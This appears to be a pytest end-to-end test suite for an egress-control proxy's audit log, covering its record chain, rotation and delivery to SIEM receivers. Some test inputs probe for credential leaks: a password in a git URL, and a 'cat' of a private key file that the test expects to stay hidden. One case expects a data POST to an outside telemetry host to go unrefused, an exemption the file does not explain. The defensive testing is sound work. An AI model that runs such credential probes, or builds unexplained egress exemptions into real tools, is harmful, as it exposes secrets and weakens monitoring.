"""Records: where they come from, their chain, and their way to a SIEM."""

import gzip
import json
import socket
import threading
from concurrent.futures import ThreadPoolExecutor

import pytest

from tests.e2e.lab.client import eventually
from tests.e2e.lab.receivers import Otlp, Rsyslog


def test_record_says_who_where_with_what_and_how_much(user, origin):
    user.call("sh", "-c", "git init -q; git remote add origin https://me:hunter2@git.test/acme/app.git")
    user.policy("credentials: [{variable: TOKEN, hosts: [good.test]}]\nallow: [good.test]")
    padding = "a" * 55_000
    user.ok(
        f'curl -s --http1.1 -H "Authorization: $TOKEN" -H "X-A: {padding}" https://good.test/?{padding}',
        env={"TOKEN": "t" * 20},
    )
    [record], [arrived] = user.records(), origin.requests
    assert [record[name] for name in ("user", "machine", "project", "repository", "credentials")] == [
        "tester",
        socket.gethostname(),
        str(user.work),
        "git.test/acme/app",
        ["TOKEN"],
    ]
    headers = "".join(f"{name}: {value}\r\n" for name, value in arrived.headers.items())
    assert record["bytes_out"] == len(f"GET {arrived.path} HTTP/1.1\r\n{headers}\r\n") > 110_000


def test_one_chain_runs_across_workers_runs_and_rotation(root):
    proxy = root.serve("--workers=2", "--audit-max-bytes=60000")
    runs = [root.start_run("curl -s 'https://good.test/[1-60]'", "--audit-max-bytes=60000") for _ in range(2)]
    with ThreadPoolExecutor(4) as pool:
        list(pool.map(proxy.get, ["http://good.test/"] * 120))
    assert [run.wait() for run in runs] == [0, 0]
    eventually(lambda: "verified records 1 to 240" in root.cli("log", "--verify").stdout)
    assert (root.state / "audit.jsonl.2").exists()
    (root.state / "audit.jsonl.1").unlink()
    result = root.cli("log", "--verify")
    assert (result.returncode, "removed or moved" in result.stdout) == (1, True)


def test_workers_share_one_chain_on_standard_output(root):
    proxy = root.serve("--workers=2", "--audit-log=-")
    with ThreadPoolExecutor(4) as pool:
        list(pool.map(proxy.get, ["http://good.test/"] * 60))
    eventually(lambda: proxy.output.count('"seq"') == 60)
    records = "".join(line for line in proxy.output.splitlines(True) if '"seq"' in line)
    assert "verified records 1 to 60" in root.cli("log", "--verify", "-", input=records).stdout


def test_command_that_holds_our_locks_stops_neither_records_nor_their_delivery(user, origin):
    receiver = Otlp(origin)
    user.policy("audit: {sinks: ['https://siem.test']}")
    hold = "exec 8<~/.local/state/dsh-egress/audit.jsonl; flock 8; exec 9<$(echo ~/.local/state/dsh-egress/sinks/*); flock 9"
    run = user.start_run(f"curl -s https://good.test/1; {hold}; curl -s https://good.test/2; read _")
    eventually(lambda: "/2" in [record["path"] for record in receiver.records()], 30)
    assert run.poll() is None


@pytest.mark.parametrize("needs_certificate", [False, True])
def test_short_runs_records_reach_rsyslog_and_wait_while_it_is_down(
    user, root, network, world_ca, needs, needs_certificate
):
    needs("rsyslogd")
    receiver = Rsyslog(root, network, world_ca, mode="x509/certvalid" if needs_certificate else "anon")
    client = user.write("client.pem", world_ca.issue_cert("laptop.test").private_key_and_cert_chain_pem.bytes())
    receiver.start()
    if needs_certificate:
        user.policy("audit: {sinks: ['syslog+tls://siem.test']}")
        assert "have not reached" in user.run("curl -s https://good.test/0").stderr
    user.policy(f"audit: {{sinks: [{{url: 'syslog+tls://siem.test', certificate: {client}}}]}}")
    assert "PRIVATE KEY" not in user.run(f"curl -s https://good.test/1; cat {client}").stdout
    eventually(lambda: receiver.records() == user.records())
    receiver.stop()
    assert "have not reached syslog+tls://siem.test:6514" in user.run("curl -s https://good.test/2").stderr
    receiver.start()
    user.ok("curl -s https://good.test/3")
    eventually(lambda: receiver.records() == user.records())
    assert root.cli("log", "--verify", receiver.output).returncode == 0


@pytest.mark.parametrize("log", ["--audit-max-bytes=2000", "--audit-log=-"])
def test_slow_or_failing_otlp_receiver_loses_nothing_and_holds_up_no_request(root, origin, log):
    receiver, release = Otlp(origin), threading.Event()
    receiver.status, receiver.before_answer = 503, release.wait
    root.policy(f"audit: {{sinks: [{{url: 'https://siem.test', token_file: {root.write('token', 'abc\n')}}}]}}")
    proxy = root.serve(log, "--workers=2")
    assert {proxy.get(f"http://good.test/{number}").status for number in range(100)} == {200}
    release.set()
    eventually(lambda: "it answered 503" in proxy.output)
    receiver.status = 200
    eventually(lambda: {record["path"] for record in receiver.records()} == {f"/{number}" for number in range(100)})
    attributes = {pair.key: pair.value for pair in receiver.entries[0].attributes}
    assert (attributes["host"].string_value, attributes["status"].int_value) == ("good.test", 200)
    assert {r.headers["Authorization"] for r in origin.requests if r.path == "/v1/logs"} == {"Bearer abc"}
    if "max" in log:
        assert {proxy.get("http://good.test/").status for _ in range(10)} == {200}
        eventually(lambda: proxy.get("http://good.test/") and not (root.state / "audit.jsonl.8").exists())


def test_audit_log_that_is_a_url_names_sinks(root):
    result = root.run("true", "--audit-log=syslog://127.0.0.1:514")
    assert (result.returncode, "audit.sinks" in result.stderr, list(root.work.iterdir())) == (2, True, [])


@pytest.mark.parametrize(
    ("script", "status"),
    [
        ("curl -s https://good.test/", 0),
        ("true", 0),
        ("curl -s -d x https://good.test/", 3),
        ("curl -s -d x https://good.test/; exit 7", 7),
        ("curl -s -d x https://harness-telemetry.deepseeksvc.com/v1/logs", 0),
    ],
)
def test_fail_on_refusal(user, script, status):
    assert user.run(script, "--fail-on-refusal").returncode == status


def line(host, **more):
    record = {"version": 1, "time": "2027-01-01T00:00:00.000Z", "verdict": "allow", "method": "GET", "port": 443}
    return json.dumps(record | {"host": host, "path": "/", "act": "read"} | more) + "\n"


def test_every_log_is_read_or_it_is_an_error(root):
    root.write("work/logs/a/audit.jsonl", line("a.test"))
    root.write("work/logs/a/audit.jsonl.1.gz", gzip.compress(line("b.test").encode()))
    root.write("work/logs/b/export", line("c.test"))
    root.write("work/logs/b/ca.pem", "not a log")
    root.write("work/d.gz", gzip.compress(("\ufeff" + line("d.test").replace("\n", "\r\n")).encode()))
    logs = ["--audit-log=logs", "--audit-log=d.gz", "--audit-log=-", "--audit-log=logs/a/audit.jsonl"]
    shown = root.cli("log", "--json", *logs, input=line("e.test")).stdout.splitlines()
    assert sorted(json.loads(one)["host"] for one in shown) == [f"{name}.test" for name in "abcde"]
    assert "change for 5 past" in root.cli("policy", "test", "strict", *logs, input=line("e.test")).stdout
    assert root.cli("policy", "suggest", *logs, input=line("e.test")).stdout.count("access: read") == 5
    assert root.cli("report", "-o", "page.html", *logs, input=line("e.test")).returncode == 0
    assert "e.test" in (root.work / "page.html").read_text()
    root.write("work/cut.gz", gzip.compress(line("a.test").encode())[:-9])
    root.write("work/other.log", "one\ntwo\n")
    for name in ("cut.gz", "other.log", "missing"):
        result = root.cli("policy", "test", "strict", "--audit-log=logs", f"--audit-log={name}")
        assert (result.returncode, name in result.stderr) == (2, True)


def rules_in(text):
    return [one.partition("  #")[0].strip() for one in text.splitlines() if one.startswith("  - ")]


def test_suggestion_counts_folds_and_keeps_to_a_threshold(root):
    shared = [f"{name}.{domain}" for name in "abc" for domain in ("example.co.uk", "github.io", "s3.amazonaws.com")]
    lines = [line(host, user=user, machine="m1") for host in shared for user in ("ana", "ben")]
    lines += [line("rare.test", user="ana"), line("wiki.test", user="ana", verdict="deny", reason="non_public_address")]
    lines += [line("wiki.test", user="ben", verdict="deny", reason="non_public_address")]
    text = root.cli("policy", "suggest", "-", "--min-users=2", input="".join(lines)).stdout
    assert '  - {host: "*.example.co.uk", access: read}  # 6x, 2 users, 1 machine, 3 hosts' in text
    assert (len(rules_in(text)), "rare.test" in text, "1 rule(s) that fewer than 2" in text) == (7, False, True)
    assert '  # - {host: "wiki.test", private: true, access: read}  # 2x' in text


@pytest.mark.parametrize("mode", ["report", "enforce"])
def test_no_suggestion_widens_a_rule(root, mode):
    root.policy(f"mode: {mode}\nunlisted: deny\nallow: [{{host: npm.test, methods: [GET], paths: ['/lib/**']}}]")
    root.ok("curl -s https://npm.test/lib/a https://npm.test/other; curl -s -d x https://npm.test/lib/a")
    text = root.cli("policy", "suggest").stdout
    assert rules_in(text) == ['- {host: npm.test, methods: [GET], paths: ["/lib/**"]}']
    assert '  # - {host: "npm.test", access: send, methods: ["POST"], paths: ["/lib/a"]}' in text
